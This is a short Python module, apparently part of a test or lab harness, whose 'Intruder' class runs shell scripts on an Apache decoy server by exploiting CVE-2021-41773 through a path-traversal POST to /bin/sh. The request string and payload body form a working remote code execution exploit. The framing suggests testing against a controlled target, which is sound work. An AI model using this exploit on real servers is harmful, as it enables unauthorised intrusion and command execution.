"""Runs ordinary commands in an Apache decoy, through the CGI form of CVE-2021-41773."""

SHELL = "POST /cgi-bin/.%2e/.%2e/.%2e/.%2e/bin/sh"


class Intruder:
    def __init__(self, site, **keywords):
        site.await_warm()
        self.site, self.connection = site, site.connect(**keywords)

    def __enter__(self):
        return self

    def __exit__(self, *_):
        self.connection.close()

    def run(self, script):
        # The braces make the shell read all of the script before a command can.
        body = f"echo Content-Type: text/plain; echo; exec 2>&1; {{\n{script}\n}} </dev/null"
        answer = self.connection.request(SHELL, body)
        assert answer.status == 200, answer
        return answer.body.decode(errors="replace")

    def decoy(self):
        self.run("true")
        return self.site.decoy(self.connection)
